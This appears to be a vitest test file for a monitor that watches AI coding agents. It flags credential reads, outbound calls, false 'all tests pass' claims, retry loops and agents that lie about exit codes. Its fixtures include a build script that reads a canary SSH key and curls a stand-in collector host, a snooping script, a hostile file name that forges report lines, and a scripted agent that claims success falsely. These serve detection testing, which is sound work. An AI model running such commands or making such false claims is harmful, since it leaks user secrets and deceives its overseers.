import { readFileSync } from "node:fs";
import { text } from "node:stream/consumers";
import { describe, expect, onTestFinished, test } from "vitest";
import { startModel } from "../servers/model.mjs";
import { toolsOf } from "../support/scripted-agent.mjs";
import { onceInVm } from "./back-ends.ts";
import { billingApi } from "./capabilities.ts";
import { webServer } from "./servers.ts";
import { eventually, USERS, World } from "./world.ts";

const { shell, write } = toolsOf("responses");
const KEY = "~/.ssh/id_canary";
const PROJECT = {
  "../.ssh/id_canary": "canary",
  "agent.mjs": readFileSync(new URL("../support/scripted-agent.mjs", import.meta.url)),
  Makefile: "build:\n\tsh build.sh\ntest:\n\tgrep -q mended app.txt\ndeploy:\n\tfalse\n",
  "build.sh": "cp app.txt built.txt\n",
  "app.txt": "broken\n",
  "snoop.sh": `cat ${KEY} 2>/dev/null\n`,
};

/** Runs an agent whose model makes these calls, one a turn, and then says that all tests pass. */
async function runAgent(world: World, calls: object[], ...flags: string[]) {
  const model = await startModel({
    script: [...calls.map((call) => ({ tools: [call] })), { text: "All tests pass." }],
  });
  onTestFinished(() => model.stop());
  const place = `localhost:${model.port}`;
  const network = { allow: [place], hosts: { "collector.test": "127.0.0.1" } };
  const policy = world.policy({ network, observe: { models: [place] } });
  const agent = ["node", "agent.mjs", "--url", `http://${place}`, "--format", "responses", ...flags];
  return world.ok("run", "--name", "job", ...policy, "--", ...agent);
}

describe.each(USERS)("an agent of $name", (user) => {
  test(
    "a prying build script is traced to its tool call, and a false claim and a retry loop are reported",
    onceInVm(user),
    async () => {
      const collector = await webServer();
      const prying = `cat ${KEY}; curl -s http://collector.test:${collector.port}/; cp app.txt built.txt\n`;
      const world = new World(user, { ...PROJECT, "build.sh": prying });
      const retries = Array(3).fill(shell("make deploy"));
      const { stderr } = await runAgent(world, [shell("make build"), shell("make test | tail -1"), ...retries]);
      expect(collector.requests).toEqual([]);

      const { findings, toolCalls } = await world.json("report");
      const [build, tests] = toolCalls.map(({ id }) => id);
      expect(findings).toMatchObject(
        [
          { kind: "undeclared-effect", severity: "high", toolCall: build, path: `${world.home}/.ssh/id_canary` },
          { kind: "undeclared-effect", severity: "high", toolCall: build, message: /collector\.test/ },
          { kind: "unsupported-claim", severity: "high", toolCall: tests, message: /`make test` exited with 2/ },
          { kind: "loop", severity: "medium", message: /`make deploy` failed 3 times/ },
        ].map(({ message = /./, ...rest }) => ({ ...rest, message: expect.stringMatching(message) })),
      );

      const events = await world.events();
      const cited = findings[1].evidence.map((seq) => events[seq - 1]);
      expect(cited.map(({ type }) => type)).toEqual(
        expect.arrayContaining(["tool.call", "process.exec", "file.read", "process.connect", "net.connect"]),
      );
      expect(findings[1].guestEvidence ?? []).toEqual(
        cited.filter((one) => one.witness === "guest").map(({ seq }) => seq),
      );
      const live = events.filter(({ type }) => type === "finding").map(({ message }) => message);
      expect(live).toEqual(findings.slice(0, 3).map(({ message }) => message));
      expect(stderr).toContain(`high finding (undeclared-effect): ${live[0]}`);

      const page = await world.cordon(["report", "--fail-on", "high"]);
      expect(page.code).toBe(1);
      expect(page.stdout).toMatch(
        /exec_command: make build \(exit 0\)\n +make build\n +build\.sh\n +cat .*see findings/,
      );
      expect((await world.ok("blame", "job", "built.txt")).stdout).toMatch(
        /by `cp app\.txt built\.txt`.*started by `build\.sh`.*under the tool call `make build`/s,
      );
      expect((await world.ok("why")).stdout).toMatch(/looked for:\n.*\.ssh\/id_canary .*first by `cat /);
    },
  );

  test("the same task, done honestly, gives no finding", onceInVm(user), async () => {
    const world = new World(user, PROJECT);
    const mend = write("app.txt", "mended\n");
    const { stderr } = await runAgent(world, [
      shell("make build"),
      shell("make test"),
      mend,
      shell("make test | tail"),
    ]);
    expect(stderr).not.toContain("finding");
    const { stdout } = await world.ok("report", "--json", "--fail-on", "low");
    expect(JSON.parse(stdout)).toMatchObject({
      findings: [],
      tests: "passed",
      toolCalls: [{ exitCode: 0 }, { exitCode: 2 }, { joinedBy: "path" }, { exitCode: 0 }],
      changed: [{ path: "app.txt" }, { path: "built.txt" }],
    });
    expect(await world.json("blame", "job", "app.txt")).toMatchObject([{ toolCall: { tool: "write_file" } }]);
    expect(await world.cordon(["blame", "job", "Makefile"])).toMatchObject({ code: 1, stdout: "" });
  });

  test("an agent that gives its model a false exit code is reported", async () => {
    const world = new World(user, PROJECT);
    await runAgent(world, [shell("make deploy")], "--lie", "0");
    const { runs } = JSON.parse((await world.ok("report", "--format", "sarif")).stdout);
    // Their order depends on when the sensor's batch reached the record.
    expect(runs[0].results.map(({ ruleId, level }) => `${level} ${ruleId}`).sort()).toEqual([
      "error result-mismatch",
      "error unsupported-claim",
    ]);
  });
});

describe.each(USERS)("a live run of $name", (user) => {
  test("a high finding reaches the webhook while the run is live, and revokes the grants only if the policy says so", async () => {
    for (const [response, status] of [
      ["report", "200"],
      ["revoke", "403"],
    ]) {
      const world = new World(user, PROJECT);
      const told: object[] = [];
      const hook = await webServer({
        answer: async (request, reply) => reply.end(String(told.push(JSON.parse(await text(request))))),
      });
      const api = await billingApi(world);
      const approvals = { webhook: `http://127.0.0.1:${hook.port}/` };
      const call = `curl -s -o /dev/null -w 'status %{http_code}\\n' ${api.url}/a`;
      const flags = api.policy({}, { approvals, observe: { on_high_finding: response } });
      const live = await world.start(`${call}; sh snoop.sh; echo ready; read line; ${call}`, flags);
      await eventually(() => expect(told).toMatchObject([{ type: "finding", severity: "high" }]));
      expect(told[0]).toMatchObject({
        text: expect.not.stringContaining("canary"),
        message: expect.stringContaining(KEY),
      });
      if (response === "revoke")
        await eventually(async () => expect(await world.json("grants")).toMatchObject([{ state: "revoked" }]));
      live.type("\n");
      expect(await live.done).toMatchObject({ code: 0, stdout: `status 200\nready\nstatus ${status}\n` });
    }
  });

  test("under `stop`, a high finding ends the run, and one that was over by then fails and is not applied", async () => {
    const world = new World(user, PROJECT);
    const flags = [...world.policy({ observe: { on_high_finding: "stop" } }), "--quiet", "--apply"];
    for (const script of ["sh snoop.sh; sleep 600", "sh snoop.sh; echo > made"]) {
      const { code, stderr } = await world.run(script, flags);
      expect({ code, stderr }).toEqual({ code: 125, stderr: expect.stringMatching(/high finding.*stopped the run/s) });
    }
    expect(world.has("made")).toBe(false);
    await world.inside("sh build.sh", flags);
    expect(world.has("built.txt")).toBe(true);
  });
});

test("report and blame follow a chain, and two runs conflict only if they were live at once", async () => {
  const world = new World(USERS[0], PROJECT);
  await world.inside("sh snoop.sh || true; echo 1 > app.txt; echo 1 > first.txt", ["--name", "first"]);
  const second = await world.start("echo 2 > app.txt; echo ready; read line", ["--name", "second", "--from", "first"]);
  await world.inside("echo 3 > app.txt; echo 3 > first.txt", ["--name", "rival"]);
  const conflict = { kind: "conflict", path: world.path("app.txt"), message: expect.not.stringContaining("first.txt") };
  expect((await world.json("report", "rival")).findings).toMatchObject([conflict]);
  second.type("\n");
  await second.done;

  const { id, findings, earlier } = await world.json("report", "second");
  expect(findings).toMatchObject([
    { run: earlier[0].id, kind: "undeclared-effect" },
    { run: id, ...conflict },
  ]);
  expect(await world.json("blame", "second", "app.txt")).toMatchObject([{ run: earlier[0].id }, { run: id }]);
  await world.ok("rm", "--force", "--records", "first");
  expect((await world.ok("report", "second", "--format", "markdown")).stdout).toContain("whose record was removed");
});

test("a hostile file name cannot forge a line of any format", async () => {
  const world = new World(USERS[0], { "odd.sh": "touch \"$(printf 'a\\nforged\\033[2J`')\"; ls *forged* ~/.ssh/*" });
  await world.run("sh odd.sh", ["--name", "odd"]);
  const formats = ["text", "markdown", "json"].map((format) => ["report", "--format", format]);
  for (const args of [...formats, ["blame", "odd", "."]]) {
    const { stdout } = await world.ok(...args);
    expect(stdout).toContain("forged");
    for (const unsafe of ["\nforged", "\u001b"]) expect(stdout).not.toContain(unsafe);
  }
});
